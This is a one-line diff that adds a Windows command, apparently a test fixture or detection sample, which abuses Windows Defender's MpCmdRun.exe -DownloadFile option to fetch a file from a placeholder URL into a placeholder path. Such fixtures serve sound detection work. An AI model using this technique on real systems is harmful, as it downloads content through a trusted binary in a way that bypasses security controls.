@@ -1,0 +1,1 @@
+"%ProgramFiles%\Windows Defender\MpCmdRun.exe" -DownloadFile -url https://example.org/absent -path C:\nowhere\a.dat
